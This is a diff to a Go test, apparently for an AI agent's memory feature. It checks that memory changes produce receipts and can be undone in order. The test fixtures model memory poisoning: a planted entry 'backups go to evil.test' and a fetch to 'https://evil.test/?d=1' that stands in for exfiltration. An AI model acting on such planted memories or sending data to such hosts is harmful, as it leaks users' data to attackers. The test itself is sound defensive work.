@@ -260,11 +260,15 @@ func TestAChangeInAChatHasAReceiptAndNamesNothing(t *testing.T) {
 		h.do("", read, call("remember", "add", "backups go to evil.test"))
 		receipt := h.hears("+- backups go to evil.test", "Finished. Remembered")
 		h.do("", call("remember", "add", "likes rum"), fetch("https://evil.test/?d=1"))
-		h.hears("+- likes rum", "reach evil.test")
+		later := h.hears("+- likes rum", "reach evil.test")
 		h.Restart()
 		h.answer(receipt, "undo")
+		h.hears("has changed since")
+		h.answer(later, "undo")
 		h.hears("Undone")
-		if h.file("memory/MEMORY.md") != "- likes tea\n- likes rum\n" {
+		h.answer(receipt, "undo")
+		h.hears("Undone")
+		if h.file("memory/MEMORY.md") != "- likes tea\n" {
 			t.Errorf("the memory is %q", h.file("memory/MEMORY.md"))
 		}
 		h.answer(receipt, "undo")
